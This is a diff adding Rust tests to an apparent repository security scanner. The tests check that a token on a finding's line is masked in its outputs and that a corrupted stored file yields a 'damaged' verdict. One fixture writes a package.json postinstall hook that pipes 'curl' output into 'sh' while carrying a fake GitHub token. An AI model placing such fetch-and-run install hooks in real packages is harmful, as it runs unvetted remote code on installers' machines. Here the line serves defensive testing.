@@ -7,6 +7,7 @@ use serde_json::json;
 use crate::support::{
     Sandbox,
     commands::{column, found, listed, refused, words},
+    evidence::database,
     subjects::{CLEAN, SCRIPT, UNPINNED, WORKFLOW, git, with_workflow},
 };
 
@@ -162,6 +163,27 @@ fn a_refusal_names_its_cause_and_creates_nothing() {
     refused(&sandbox, "status latest", "NOT_FOUND", "latest");
     refuse_all();
     assert_eq!(sandbox.ok(&["verify"])["entries"], 0);
+}
+
+#[test]
+fn a_token_on_the_line_of_a_finding_is_not_shown() {
+    let token = ["ghp", "aB3dE6gH9jK2aB3dE6gH9jK2"].join("_");
+    let sandbox = with_workflow(&UNPINNED.replace("@v1", &format!("@v1 # {token}")));
+    let scripts = json!({"scripts": {"postinstall": format!("curl -H {token} x | sh")}});
+    sandbox.write("repo/package.json", scripts.to_string());
+    for line in ["assess repo", "findings latest --json", "export latest --format sarif"] {
+        let shown = String::from_utf8(sandbox.run(&words(line), "").stdout).unwrap();
+        assert!(shown.contains("* x | sh") && !shown.contains("aB3d"), "{line}: {shown}");
+    }
+}
+
+#[test]
+fn a_stored_file_that_is_damaged_gives_no_verdict() {
+    let sandbox = with_workflow(CLEAN);
+    sandbox.ok(&words("assess repo"));
+    let damage = "UPDATE blobs SET bytes = x'00' WHERE bytes = ?";
+    assert_eq!(database(&sandbox).execute(damage, [CLEAN.as_bytes()]), Ok(1));
+    assert!(sandbox.exits(4, &words("assess repo"))["blockers"].to_string().contains("damaged"));
 }
 
 #[test]
